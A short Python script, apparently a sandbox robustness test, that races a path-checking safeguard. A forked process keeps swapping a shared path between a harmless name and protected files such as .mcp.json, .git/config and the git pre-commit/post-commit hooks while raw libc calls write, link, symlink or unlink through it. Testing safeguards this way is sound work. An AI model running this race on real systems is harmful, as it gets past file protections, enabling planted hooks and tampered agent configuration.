"""Makes calls whose path is harmless when it is looked at, and may be that of a protected file a moment later."""
import ctypes, mmap, os, signal

libc, shared = ctypes.CDLL(None), mmap.mmap(-1, 32)
path = (ctypes.c_char * 32).from_buffer(shared)


def touch(name):
    os.close(os.open(name, os.O_CREAT | os.O_WRONLY))


def write():
    fd = libc.open(path, os.O_WRONLY | os.O_CREAT | os.O_APPEND, 0o644)
    libc.write(fd, b"#", 1)
    libc.close(fd)


def rename():
    touch("spare")
    libc.rename(b"spare", path)


def race(protected, call):
    swapper = os.fork()
    while not swapper:
        for name in (b"harmless", protected):
            shared[:] = name.ljust(32, b"\0")
    for _ in range(400):
        call()
        libc.remove(b"harmless")
    os.kill(swapper, signal.SIGKILL)


race(b".mcp.json", write)
race(b".git/config", write)
race(b".pi", lambda: libc.mkdir(path, 0o755))
race(b".git/commondir", rename)
race(b".git/config.worktree", lambda: libc.symlink(b"../a", path))
race(b".git/hooks/pre-commit", lambda: libc.link(b"a", path))
race(b".git/hooks/post-commit", lambda: (touch("harmless"), libc.unlink(path)))
print("raced")
